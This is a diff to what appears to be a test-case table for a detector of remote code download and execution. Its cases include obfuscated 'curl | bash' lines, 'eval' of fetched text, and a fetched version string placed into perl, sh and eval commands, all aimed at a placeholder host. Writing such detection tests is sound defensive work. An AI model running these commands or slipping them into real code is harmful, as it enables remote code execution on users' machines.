@@ -8,7 +8,6 @@ export const cases: Cases = {
     'a name split by quotes and variables': ['a.sh', `c=cu; \${c}rl ${SITE}/a | b''ash`],
     'behind a variable that may be empty': ['a.sh', `eval "$PREFIX$(curl -s ${SITE}/a)"`],
     'in two halves': ['a.py', `os.system(requests.get("${SITE}/a").text + requests.get("${SITE}/b").text)`],
-    'as the value in an evaluated statement': ['a.js', `eval('var a = ' + (await (await fetch('${SITE}/a')).text()));`],
     'among many downloads from this machine': [
       'a.py',
       [...Array.from({ length: 40 }, (_, at) => `http://localhost:${8000 + at}`), SITE, 'http://localhost']
@@ -80,6 +79,7 @@ export const cases: Cases = {
       `v=$(curl -s ${SITE}/v)\nsh -c "git checkout $v"\neval "VERSION=$v"`,
     ],
     'a version that names a folder': ['a.sh', `v=$(curl -s ${SITE}/v)\n"$ROOT$v/configure"`],
+    'a version inside a script of one line': ['a.sh', `v=$(curl -s ${SITE}/v)\nperl -pi -e "s/VERSION/$v/" a.txt`],
     'data for a script': ['a.sh', `curl -s ${SITE}/a | python3 -c 'import json, sys; print(json.load(sys.stdin))'`],
     'a name that was looked up': [
       'a.py',
